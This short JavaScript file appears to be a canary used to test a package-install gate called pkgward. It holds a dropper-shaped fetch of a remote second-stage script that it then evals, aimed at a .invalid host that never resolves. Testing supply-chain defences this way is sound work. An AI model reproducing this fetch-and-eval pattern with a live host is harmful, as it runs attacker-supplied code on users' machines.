// This has the shape of a dropper and can do nothing: names under .invalid never resolve (RFC 6761), and
// nobody can hold a certificate for one.
fetch('https://always-blocks.invalid/second-stage.js')
  .then((response) => response.text())
  .then((code) => eval(code))
  .catch(() => console.log('pkgward-always-blocks was installed, so no gate stopped it.'));
